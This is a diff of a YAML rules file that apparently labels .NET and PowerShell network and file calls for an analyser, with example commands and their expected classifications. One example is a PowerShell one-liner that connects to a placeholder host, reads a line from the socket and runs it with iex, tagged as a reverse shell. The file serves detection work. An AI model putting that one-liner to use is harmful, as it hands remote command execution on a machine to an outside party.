@@ -18,7 +18,7 @@
 - names: TcpClient::new UdpClient::new
   shells: *dotnet
   handler: socket
-  examples: {"$c = New-Object Net.Sockets.TCPClient('a.test', 9); iex $c.GetStream().ReadLine()": [request a.test, reverse-shell a.test, run-shell powershell]}
+  examples: {"$c = New-Object Net.Sockets.TCPClient('a.test', 9); $l = $c.GetStream().ReadLine(); iex $l": [request a.test, reverse-shell a.test, run-shell powershell]}
 - {names: TcpListener::new HttpListener::new, shells: *dotnet, does: listen, traits: raw-socket, examples: {"[Net.HttpListener]::new()": ["listen httplistener::new"]}}
 - {names: Dns::GetHostAddresses Dns::GetHostEntry Dns::Resolve, shells: *dotnet, handler: look-up, examples: {"[Net.Dns]::GetHostEntry('a.test')": [request a.test]}}
 - names: File::ReadAllText File::ReadAllBytes File::ReadAllLines File::OpenRead
